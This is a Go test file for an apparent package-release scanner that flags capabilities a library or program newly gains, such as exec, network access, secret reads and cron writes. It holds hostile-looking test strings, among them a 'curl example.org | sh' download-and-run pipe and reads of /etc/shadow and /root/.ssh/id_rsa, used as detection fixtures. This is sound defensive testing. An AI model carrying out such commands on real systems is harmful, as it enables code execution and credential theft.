package screen

import (
	"flag"
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"pgregory.net/rapid"

	"lilygate/internal/model/capability"
)

// shipped makes a file. A use is written "CAPABILITY,VIA,SUBJECT", and may start with "load:" or "borrowed:".
// "NAME=CAPABILITY" is an export.
func shipped(path string, contents ...string) File {
	f := File{Package: "sprout", Architecture: "amd64", Path: path, Language: "c", Role: Library}
	if strings.Contains(path, "bin/") {
		f.Role = Program
	}
	f.Exports = map[string][]capability.Capability{}
	for _, text := range contents {
		if name, reached, isExport := strings.Cut(text, "="); isExport {
			f.Exports[name] = []capability.Capability{capability.Capability(reached)}
			continue
		}
		text, isBorrowed := strings.CutPrefix(text, "borrowed:")
		text, isOnLoad := strings.CutPrefix(text, "load:")
		parts := strings.Split(text+",", ",")
		use := capability.Use{Capability: capability.Capability(parts[0]), Via: parts[1], Subject: parts[2], Entry: capability.OnCall}
		if isOnLoad {
			use.Entry = capability.OnLoad
		}
		if isBorrowed {
			f.Borrowed = append(f.Borrowed, use)
		} else {
			f.Uses = append(f.Uses, use)
		}
	}
	return f
}

func summary(gains []Gain) string {
	var parts []string
	for _, g := range gains {
		kind := "note"
		if g.Finding {
			kind = "finding"
		}
		parts = append(parts, fmt.Sprint(kind, " ", g.Use.Capability, " ", g.Path))
	}
	return strings.Join(parts, "; ")
}

func TestGains(t *testing.T) {
	const lib, tool, other, system = "/usr/lib/libsprout.so.1", "/usr/bin/sprout", "/usr/bin/weed", "exec,system"
	type files = []File
	for name, c := range map[string]struct {
		older, newer files
		want         string
	}{
		"new to the source": {files{shipped(lib)}, files{shipped(lib, system, "open,open")}, "finding exec " + lib + "; note open " + lib},
		"in a new program":  {files{shipped(lib)}, files{shipped(lib), shipped(tool, system)}, "finding exec " + tool},
		"only a tool had it": {
			files{shipped(lib), shipped(tool, system)}, files{shipped(lib, system), shipped(tool, system)}, "finding exec " + lib,
		},
		"only another library had it": {
			files{shipped(lib), shipped("/usr/lib/plugin.so", system)},
			files{shipped(lib, system), shipped("/usr/lib/plugin.so", system)},
			"finding exec " + lib,
		},
		"a constructor":   {files{shipped(lib, system)}, files{shipped(lib, system, "load:"+system)}, "finding exec " + lib},
		"a raw execve":    {files{shipped(lib, system)}, files{shipped(lib, system, "exec,syscall execve")}, "finding exec " + lib},
		"a download":      {files{shipped(lib, system)}, files{shipped(lib, system+",curl example.org | sh")}, "finding exec " + lib},
		"a plain command": {files{shipped(lib, system)}, files{shipped(lib, system+",lpr -q")}, "note exec " + lib},
		"another secret": {
			files{shipped(lib, "secret,open,/etc/shadow")}, files{shipped(lib, "secret,open,/root/.ssh/id_rsa")}, "finding secret " + lib,
		},
		"its own file":     {files{shipped(lib)}, files{shipped(lib, "system-write,open,/etc/sprout/state")}, "note system-write " + lib},
		"its own cron job": {files{shipped(lib)}, files{shipped(lib, "system-write,open,/etc/cron.d/sprout")}, "finding system-write " + lib},
		"another tool like the first": {
			files{shipped(tool, system)}, files{shipped(tool, system), shipped(other, system)}, "note exec " + other,
		},
		"a move into the library": {
			files{shipped(lib, "count="), shipped(tool, system)},
			files{shipped(lib, system, "count=", "run=exec"), shipped(tool, "borrowed:"+system)},
			"",
		},
		"a move that an old export profits from": {
			files{shipped(lib, "count="), shipped(tool, system)},
			files{shipped(lib, system, "count=exec"), shipped(tool, "borrowed:"+system)},
			"finding exec " + lib,
		},
		"a renamed library": {
			files{shipped(lib, "count="), shipped("/usr/lib/plugin.so", system)},
			files{shipped("/usr/lib/libshoot.so", system, "count=exec"), shipped("/usr/lib/plugin.so", system)},
			"finding exec /usr/lib/libshoot.so",
		},
		"a new library that an old one calls": {
			files{shipped(lib), shipped("/usr/lib/plugin.so", system)},
			files{shipped(lib, "borrowed:"+system), shipped("/usr/lib/libaid.so", system), shipped("/usr/lib/plugin.so", system)},
			"finding exec " + lib,
		},
	} {
		assert.Equal(t, c.want, summary(Gains(c.older, c.newer)), name)
	}
}

func TestArchitectures(t *testing.T) {
	on := func(architecture string, uses ...string) File {
		f := shipped("/usr/lib/libsprout.so", uses...)
		f.Architecture = architecture
		return f
	}
	const system = "exec,system"
	gains := Gains(
		[]File{on("amd64"), on("arm64"), on("i386"), on("s390x", system)},
		[]File{on("amd64"), on("arm64", system), on("i386", system), on("s390x", system), on("loong64", system)})
	require.Len(t, gains, 1)
	assert.Equal(t, []string{"arm64", "i386"}, gains[0].Architectures)
}

func drawRelease(t *rapid.T, label string) []File {
	uses := rapid.SampledFrom([]string{
		"exec,system", "exec,system,ls", "load:exec,execve", "exec,syscall execve", "network,connect", "open,open",
		"secret,open,/etc/shadow", "load:unresolved,dlsym", "system-write,open,/etc/sprout.conf", "first=", "second=exec",
	})
	var files []File
	for _, path := range []string{"/bin/sprout", "/bin/weed", "/lib/libsprout.so.1", "/lib/sprout/leaf.so"} {
		if rapid.Bool().Draw(t, label+path) {
			files = append(files, shipped(path, rapid.SliceOfN(uses, 0, 4).Draw(t, "uses")...))
		}
	}
	return files
}

func forAll(t *testing.T, property func(*rapid.T)) {
	t.Helper()
	if flag.Lookup("rapid.seed").Value.String() == "0" {
		require.NoError(t, flag.Set("rapid.seed", "1"))
	}
	rapid.Check(t, property)
}

func TestMovedFilesGainNothing(t *testing.T) {
	forAll(t, func(t *rapid.T) {
		older := drawRelease(t, "old")
		newer := rapid.Permutation(older).Draw(t, "order")
		for i := range newer {
			newer[i].Package += "2t64"
			newer[i].Path = "/usr" + strings.Replace(newer[i].Path, ".so.1", "-2.0.so.7", 1)
			if rapid.Bool().Draw(t, "renamed") {
				newer[i].Path = fmt.Sprintf("/usr/libexec/other%c", 'a'+i)
			}
		}
		require.Empty(t, Gains(older, newer))
	})
}

func TestOrderOfFilesDoesNotMatter(t *testing.T) {
	forAll(t, func(t *rapid.T) {
		older, newer := drawRelease(t, "old"), drawRelease(t, "new")
		require.Equal(t, Gains(older, newer), Gains(rapid.Permutation(older).Draw(t, "old"), rapid.Permutation(newer).Draw(t, "new")))
	})
}

func TestNoOtherChangeHidesANewCapability(t *testing.T) {
	forAll(t, func(t *rapid.T) {
		older, newer := drawRelease(t, "old"), append(drawRelease(t, "new"), shipped("/lib/extra.so"))
		planted := &newer[rapid.IntRange(0, len(newer)-1).Draw(t, "file")]
		planted.Uses = append(planted.Uses, capability.Use{Capability: capability.Privilege, Via: "setuid"})
		require.True(t, slices.ContainsFunc(Gains(older, newer), func(g Gain) bool {
			return g.Finding && g.Use.Capability == capability.Privilege && g.Path == planted.Path
		}))
	})
}

func TestGainsAmidALargerChange(t *testing.T) {
	const probe, tool = "/usr/bin/probe", "/usr/bin/sprout"
	sized := func(size int, path string, uses ...string) File {
		f := shipped(path, uses...)
		f.Size = size
		return f
	}
	script := func(f File) File {
		f.Language = "shell"
		return f
	}
	const system, lpr = "exec,system", "exec,system,lpr"
	programs := []File{sized(1e4, probe, system), sized(1e5, tool, system)}
	for name, c := range map[string]struct {
		older, newer []File
		want         string
	}{
		"shared with a rewrite": {programs, []File{sized(1e4, probe, lpr), sized(2e5, tool, lpr)}, "note exec " + tool},
		"one more in both":      {programs, []File{sized(1e4, probe, system, system), sized(2e5, tool, system, system)}, ""},
		"beside an old call": {
			[]File{sized(1e4, probe, "exec,popen"), programs[1]}, []File{sized(1e4, probe, "exec,popen", system), sized(2e5, tool, system, system)}, "",
		},
		"one more in one":        {programs, []File{sized(1e4, probe, system, system), sized(2e5, tool, system)}, "finding exec " + probe},
		"beside a rewrite":       {programs, []File{sized(1e4, probe, lpr), sized(2e5, tool, system)}, "finding exec " + probe},
		"beside a padded script": {programs, []File{script(sized(1e4, probe, lpr)), script(sized(2e5, tool, lpr))}, "finding exec " + probe},
		"shared with a new file": {programs[:1], []File{sized(1e4, probe, lpr), sized(2e5, tool, lpr)}, "finding exec " + probe},
	} {
		assert.Equal(t, c.want, summary(Gains(c.older, c.newer)), name)
	}
}

func TestGainsBySizeAndLanguage(t *testing.T) {
	file := func(language string, size int, uses ...string) []File {
		f := shipped("/usr/bin/sprout", uses...)
		f.Language, f.Size = language, size
		return []File{f}
	}
	saying := func(first uint32, files []File) []File {
		for sum := range uint32(1000) {
			files[0].Texts = append(files[0].Texts, first+sum)
		}
		return files
	}
	const system, finding = "exec,system", "finding exec /usr/bin/sprout"
	for name, c := range map[string]struct {
		older, newer []File
		want         string
	}{
		"one more call, and little else":  {file("c", 1e5, system), file("c", 1e5+64, system, system), finding},
		"the same call on the same thing": {file("c", 1e5, system+",id"), file("c", 1e5+64, system+",id", system+",id"), ""},
		"one more call in a rewrite":      {file("c", 1e5, system), file("c", 2e5, system, system), ""},
		"a runtime's own look-up":         {file("rust", 1e5), file("rust", 2e5, "unresolved,dlsym"), "note unresolved /usr/bin/sprout"},
		"a runtime that is only claimed":  {file("c", 1e5), file("rust", 2e5, "unresolved,dlsym"), "finding unresolved /usr/bin/sprout"},
		"one more call, and a few new strings": {
			saying(0, file("c", 1e5, system)), saying(100, file("c", 1e5, system, system)), finding,
		},
		"one more call in a rewrite of the same size": {
			saying(0, file("c", 1e5, system)), saying(101, file("c", 1e5, system, system)), "",
		},
		"a runtime's newer way to spawn": {
			file("rust", 1e5, "exec,posix_spawnp"), file("rust", 1e5+64, "exec,posix_spawnp", "exec,pidfd_spawnp"), "note exec /usr/bin/sprout",
		},
		"the next version of a download": {
			file("shell", 99, "network,curl,https://example.org/v4.5.2.tar.gz"), file("shell", 99, "network,curl,https://example.org/v4.5.3.tar.gz"), "",
		},
		"a download from another address": {
			file("shell", 99, "network,curl,http://192.0.2.1/a"), file("shell", 99, "network,curl,http://192.0.2.2/a"), "finding network /usr/bin/sprout",
		},
		"a new call beside a runtime": {file("rust", 1e5), file("rust", 2e5, "exec,execvp"), finding},
	} {
		assert.Equal(t, c.want, summary(Gains(c.older, c.newer)), name)
	}
}

func TestArgumentsThatFewProcessorsShow(t *testing.T) {
	on := func(odd, use string) (files []File) {
		for _, architecture := range []string{"amd64", "arm64", "armhf", "i386"} {
			f := shipped("/usr/bin/sprout", "open,fopen")
			if architecture == odd {
				f = shipped("/usr/bin/sprout", "open,fopen", use)
			}
			f.Architecture = architecture
			files = append(files, f)
		}
		return files
	}
	for _, c := range []struct {
		architecture, use string
		holds             bool
	}{
		{"armhf", "system-write,fopen,%s/.local/share/a", false},
		{"amd64", "system-write,fopen,%s/.local/share/a", true},
		{"armhf", "system-write,fopen,/etc/cron.d/a", true},
		{"armhf", "exec,system", true},
		{"armhf", "unresolved,syscall", false},
		{"arm64", "unresolved,syscall", true},
	} {
		assert.Equal(t, c.holds, Gains(on("", ""), on(c.architecture, c.use))[0].Finding, c)
	}
}

func TestASubjectThatFewProcessorsLoseIsANote(t *testing.T) {
	on := func(odd int, uses ...string) (files []File) {
		for i, architecture := range []string{"amd64", "i386", "arm64", "s390x", "riscv64"} {
			f := shipped("/usr/bin/sprout", "exec,execvp,gdb")
			if i < odd {
				f = shipped("/usr/bin/sprout", uses...)
			}
			f.Architecture, f.Size = architecture, 1e5
			files = append(files, f)
		}
		return files
	}
	assert.False(t, Gains(on(0), on(2, "exec,execvp"))[0].Finding)
	assert.True(t, Gains(on(0), on(3, "exec,execvp"))[0].Finding, "most have lost it")
	assert.True(t, Gains(on(0), on(1, "exec,execvp,gdb", "exec,execvp"))[0].Finding, "it is one more call")
}

func TestAPathFromAConstructorOnARMAloneIsANote(t *testing.T) {
	on := func(odd string, path ...string) (files []File) {
		for _, architecture := range []string{"amd64", "arm64", "armhf", "i386"} {
			f := shipped("/usr/bin/sprout", "network,sendto")
			if f.Architecture = architecture; architecture == odd {
				f.Uses[0].Entry, f.Uses[0].Path = capability.OnLoad, path
			}
			files = append(files, f)
		}
		return files
	}
	assert.False(t, Gains(on(""), on("armhf", "a", "b", "c", "d"))[0].Finding)
	assert.False(t, Gains(on(""), on("armhf", "a", "b"))[0].Finding)
	assert.True(t, Gains(on(""), on("armhf", "a"))[0].Finding)
	assert.True(t, Gains(on(""), on("arm64", "a", "b", "c", "d"))[0].Finding)
}

func TestAnExampleNeitherHoldsNorExcuses(t *testing.T) {
	script := func(path string) File {
		f := shipped(path, "network,wget")
		f.Language, f.Role = "shell", Program
		return f
	}
	const sample, program = "/usr/share/doc/sprout/examples/fetch", "/usr/bin/sprout"
	assert.Equal(t, "note network "+sample, summary(Gains(nil, []File{script(sample)})))
	assert.Equal(t, "finding network "+program, summary(Gains([]File{script(sample)}, []File{script(sample), script(program)})))
}
